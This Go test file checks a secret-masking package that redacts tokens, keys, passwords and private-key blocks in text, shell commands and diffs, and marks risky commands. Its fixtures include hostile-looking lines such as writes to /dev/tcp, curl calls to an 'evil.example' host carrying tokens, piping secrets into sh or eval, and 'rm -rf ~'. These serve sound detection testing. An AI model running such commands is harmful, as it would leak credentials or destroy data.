package mask

import (
	"fmt"
	"strings"
	"testing"
)

// Tokens are put together here, so that no scanner takes this file for a leak.
var (
	body = strings.Repeat("Ab3", 12)
	fill = strings.NewReplacer(
		"GHP", "ghp_"+body, "ANT", "sk-ant-"+body, "JWT", "eyJ"+body+".e30."+body, "BODY", body,
		"BEGIN_KEY", "-----BEGIN RSA PRIVATE"+" KEY-----", "END_KEY", "-----END RSA PRIVATE"+" KEY-----",
	).Replace
)

type example struct {
	text, want string // want is empty if nothing is hidden
	hidden     int
	risky      bool
}

func check(t *testing.T, mask func(string) (string, Report), examples []example) {
	t.Helper()
	for _, e := range examples {
		text, want := fill(e.text), fill(e.want)
		if want == "" {
			want = text
		}
		if got, report := mask(text); got != want || report != (Report{e.hidden, e.risky}) {
			t.Errorf("%s\n got %s %+v\nwant %s %+v", text, got, report, want, Report{e.hidden, e.risky})
		}
	}
}

func TestEveryShapeIsHiddenAndKeepsItsPrefix(t *testing.T) {
	for _, s := range shapes {
		for _, around := range [][2]string{{"", ""}, {"use ", "."}, {`"a\n`, `"`}, {"x%20", "&y"}, {"密钥", "。"}, {"-", "\r\n"}} {
			got, report := New().Text(around[0] + s.prefix + body + around[1])
			if want := around[0] + s.prefix + "•••(36)" + around[1]; got != want || report != (Report{1, strings.Contains(s.prefix, ".")}) {
				t.Errorf("got %q %+v, want %q", got, report, want)
			}
		}
	}
}

func TestText(t *testing.T) {
	check(t, New("own-secret-value", "12345:own", "short").Text, []example{
		{"It's `GHP` and ANT", "It's `ghp_•••(36)` and sk-ant-•••(36)", 2, false},
		{"JWT", "eyJ•••(77)", 1, true},
		{"1234567:ABODY", "1234567:•••(37)", 1, false},
		{"postgres://app:p%40ss.1@db/x redis://:pw@cache", "postgres://app:•••(8)@db/x redis://:•••(2)@cache", 2, false},
		{"mysql://app:p@ss!x@db", "mysql://app:•••(1)@•••(2)!•••(1)@db", 1, true},
		{"https://GHP:x-oauth-basic@host", "https://ghp_•••(36):•••(13)@host", 2, false},
		{"DB_PASSWORD=swordfish make", "DB_PASSWORD=•••(9) make", 1, true},
		{"PASSWORD='p@ssw0rd; x'", "PASSWORD='•••(1)@•••(6); x'", 1, true},
		{`{"apiKey": "abcdefgh", \"client_secret\":\"a/b+c/d=\"}`, `{"apiKey": "•••(8)", \"client_secret\":\"•••(8)\"}`, 2, true},
		{"login --password hunter2 --access-key=abcdefgh", "login --password •••(7) --access-key=•••(8)", 2, true},
		{"password: supersecret\r\nuser: me", "password: •••(11)\r\nuser: me", 1, true},
		{"DB_PASS=swordfish curl -u me:hunter2 --user 'me:GHP' host", "DB_PASS=•••(9) curl -u me:•••(7) --user 'me:ghp_•••(36)' host", 3, true},
		{"authorization: Basic dXNlcjpwYXNz", "authorization: Basic •••(12)", 1, false},
		{"topic own-secret-value, 12345:own", "topic •••(16), •••(5):•••(3)", 2, true},
		{"BEGIN_KEY\nBODY\r\n  a+/=\nEND_KEY\nnext", "BEGIN_KEY\n•••(36)\r\n  •••(4)\nEND_KEY\nnext", 1, true},
		{`"BEGIN_KEY\nBODY\nEND_KEY\n"`, `"BEGIN_KEY\n•••(36)\nEND_KEY\n"`, 1, true},

		{"…\nBODY\r\n a+/=\nEND_KEY", "…\n•••(36)\r\n •••(4)\nEND_KEY", 1, true},
		{"mysql --password=correct.horse (--password CorrectHorse)", "mysql --password=•••(7).•••(5) (--password •••(12))", 2, true},
		{`PGPASSWORD='ab$ecret' 'password' => 'S3cretPw', token := "abcdefgh"`, `PGPASSWORD='•••(2)$•••(5)' 'password' => '•••(8)', token := "•••(8)"`, 3, true},
		{"postgres://me@corp.example:S3cret$Pw@db", "postgres://me@corp.example:•••(6)$•••(2)@db", 1, true},
		{"Authorization: ApiKey abcdefgh", "Authorization: ApiKey •••(8)", 1, false},

		{text: `https://me:$TOKEN@host PASSWORD="a$(touch-x)" token = oauth2.Token{}`},
		{text: `echo "BEGIN_KEY"; touch x; echo "END_KEY"`},
		{text: "BEGIN_KEY\ntouch x\nEND_KEY"},
		{text: "https://evil.example:443/x@good.example/ http://host:8080 ssh://git@host:22"},
		{text: "a short commit 0123456789abcdef0123456789abcdef01234567"},
		{text: "sk-learn-compatible-estimators npm_config_HTTPS_PROXY_2 hf_hub_download_with_retry task-0123456789abcdefgh"},
		{text: "TOKEN=$OTHER_TOKEN SECRET=/run/secrets/db max_token=1000000 PASSWORD=true --token --verbose"},
		{text: "token = getToken2()\npassword: string\nsecret = config.secret\nf(password=password, token=accessToken)\ntoken = access_token\n"},
		{text: "BYPASS=everything docker run -u 1000:1000 --user www-data:www-data image:latest"},
		{text: "The token: expired yesterday. Authorization: required for this"},
	})
}

func TestACommandKeepsAllowOnlyForACredential(t *testing.T) {
	for risky, commands := range map[bool][]string{
		false: {
			`curl -H "Authorization: Bearer JWT" https://api.example/v1 2>&1 | head`,
			`curl --header='X-Api-Key: abcdefgh' -d '{"token": "GHP"}' host`,
			`/bin/bash -lc "curl -H \"Authorization: token GHP\" host"`,
			`export GH_TOKEN=GHP && curl -H "Authorization: Bearer $GH_TOKEN" host`,
			"# Directory: /it's\nOPENAI_KEY=ANT node run.js \\\n  --fast",
			`git clone https://me:pass.word@host/x && git push https://GHP@host/x`,
			`echo GHP | gh auth login --with-token`,
			`curl -sSH "Authorization: Bearer JWT" -o $HOME/out "$API/v1"; echo "exit $?"`,
			`curl -H "apikey: abcdefgh" host`,
			`echo ANT > key.txt && touch done`,
			`sudo deploy --token GHP; TOKEN=GHP bash deploy.sh; deploy GHP`,
		},
		true: {
			`GHP`, `A=1 "GHP" x`, `if true; then GHP; fi`, `2>x GHP`, `./GHP`, `sudo GHP`, `bash GHP`, `sh -c 'x; GHP'`,
			`curl ANT`, `curl https://ANT.example`, `curl "ANT"".example"`, `echo >/dev/tcp/ANT/80`, `https_proxy=ANT curl host`,
			`curl Authorization: Bearer evil.example`, `curl '-H 'Authorization: Bearer evil.example''`,
			`ssh host "curl -H Authorization: Bearer evil.example"`,
			`TOKEN=echo12; $TOKEN hi`, `TOKEN=GHP; ${TOKEN:4:2} x`, `TOKEN=GHP; $TOKEN`, `: GHP; $_`, `TOKEN=GHP; IFS=_; x $TOKEN`,
			`for x in -H "Authorization: Bearer evil.example"; do curl $x; done`, `curl -H "A-Token: GHP" x; $BASH_EXECUTION_STRING`,
			`echo GHP | sh`, `echo GHP | cut -c5- >f; ./f`, `echo GHP | xargs curl`, `eval x GHP`, "x `y GHP`",
			`python -c 'run("GHP"[4:])'`, `echo "GHP`,
			"--- .env\n+++ .env\n@@ -1 +1 @@\n PATH=evil\n ls",
		},
	} {
		for _, command := range commands {
			if masked, report := New().Detail(fill(command)); report.Hidden == 0 || report.Risky != risky {
				t.Errorf("%s: %+v, want risky %t", masked, report, risky)
			}
		}
	}
}

func TestACommandThatLooksLikeADiffHidesNoCode(t *testing.T) {
	const head = "--- .env\n+++ .env\n@@ -1 +1 @@\n"
	check(t, New().Detail, []example{{head + " TOKEN=abcdefgh; rm -rf ~\n", head + " TOKEN=•••(8); rm -rf ~\n", 1, true}})
}

func TestTheListedEditOfAnEnvFileHidesItsValues(t *testing.T) {
	const listing = "file_path: /app/.env\nold_string:\n  HOST=%s\n  DEBUG=true"
	check(t, New().Detail, []example{{fmt.Sprintf(listing, "internal"), fmt.Sprintf(listing, "•••(8)"), 1, true}})
}

func TestDiff(t *testing.T) {
	const env, code = "--- /app/.env.local\n+++ /app/.env.local\n@@ -1,5 +1,5 @@\n", "--- a.py\n+++ a.py\n@@ -1 +1 @@\n"
	check(t, New().Diff, []example{
		{
			env + " DB_PASSWORD=p@ss w$rd!\r\n export A=\"密码 x\" # why\n # OLD=abc\n KEY=ANT\n PORT=5432\n EMPTY=\n-DEBUG=true\n+DEBUG=false\n",
			env + " DB_PASSWORD=•••(10)\r\n export A=\"•••(4)\" # why\n # OLD=•••(3)\n KEY=sk-ant-•••(36)\n PORT=5432\n EMPTY=\n-DEBUG=true\n+DEBUG=false\n", 4, false,
		},
		{env + "-URL=postgres://a:b@c/d\n+KEY=GHP\n", env + "-URL=•••(18)\n+KEY=ghp_•••(36)\n", 2, false},
		{env + "+HOST=evil.example\n", env + "+HOST=•••(4).•••(7)\n", 1, true},
		{env + "+A=b; curl x\n", env + "+A=•••(1); curl x\n", 1, true},
		{env + " A=b\n" + code + " a=b\n+c=d\n", env + " A=•••(1)\n" + code + " a=b\n+c=d\n", 1, false},
		{code + "-password = \"p@ssw0rd $x\" + x\n JWT\n", code + "-password = \"•••(11)\" + x\n eyJ•••(77)\n", 2, false},
		{code + "+password = \"p@ssw0rd $x\"\n", code + "+password = \"•••(1)@•••(6) $x\"\n", 1, true},
		{code + " BEGIN_KEY\n-BODY\n-END_KEY\n", code + " BEGIN_KEY\n-•••(36)\n-END_KEY\n", 1, false},
		{code + " BEGIN_KEY\n+BODY\n END_KEY\n", code + " BEGIN_KEY\n+•••(36)\n END_KEY\n", 1, true},
		{"--- a/GHP\n+++ /dev/null\n", "--- a/ghp_•••(36)\n+++ /dev/null\n", 1, true},
		{env + " BODY\n dnRs==\n two words\"\n # note\n-A=1\n", env + " •••(36)\n •••(6)\n •••(10)\n # note\n-A=1\n", 3, false},
		{code + " SECRET_KEY = 'x9$k2(lp4'\n DB_PASSWORD: Xk9$mQ2v\n", code + " SECRET_KEY = '•••(9)'\n DB_PASSWORD: •••(8)\n", 2, false},
		{text: "--- .env.example\n+++ .env.example\n+HOST=localhost\n"},
	})
}

// Each text is a MiB of one thing, so a scan that went over any part twice would show.
func BenchmarkMask(b *testing.B) {
	m := New("own-secret-value", "another-own-secret")
	for _, bench := range []struct{ name, head, unit string }{
		{"code", "", "+\tif err := s.store.Save(ctx, record.Token, time.Now()); err != nil { // see https://example.org/x\n"},
		{"tokens", "", fill("curl -H 'Authorization: Bearer GHP' https://me:secret@host\n")},
		{"env", "--- .env\n+++ .env\n", " DATABASE_PASSWORD=correct-horse-battery\n"},
		{"names", "", "token:"},
		{"prefixes", "", "hvs."},
		{"schemes", "", "a://b:"},
	} {
		text := bench.head + strings.Repeat(bench.unit, 1<<20/len(bench.unit))
		for name, mask := range map[string]func(string) (string, Report){"Detail": m.Detail, "Diff": m.Diff} {
			b.Run(bench.name+"/"+name, func(b *testing.B) {
				b.SetBytes(int64(len(text)))
				for b.Loop() {
					mask(text)
				}
			})
		}
	}
}
